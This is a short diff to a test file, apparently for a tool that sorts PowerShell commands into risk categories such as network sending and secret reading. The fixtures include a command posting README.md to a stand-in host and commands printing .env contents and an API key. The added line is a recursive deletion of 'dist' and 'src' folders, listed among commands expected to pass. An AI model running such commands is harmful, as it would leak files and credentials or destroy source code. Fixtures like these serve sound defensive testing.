@@ -49,6 +49,7 @@ describe('PowerShell', () =>
       'net.send': ['Invoke-RestMethod -Uri https://a.example -Method Post -Body (gc README.md)'],
       'secret.read': ['Get-Content .env', 'Write-Host $env:API_KEY', 'gci env:'],
       passes: [
+        "'dist','src' | ? { Test-Path $_ } | % { rm $_ -r }",
         "gci -r -File | Where-Object { $_.Name -like '*.tmp' } | Remove-Item",
         "gci | ? Name -in 'dist','coverage' | rm -r",
         '$job = Start-Job { npm test }; Stop-Job $job',
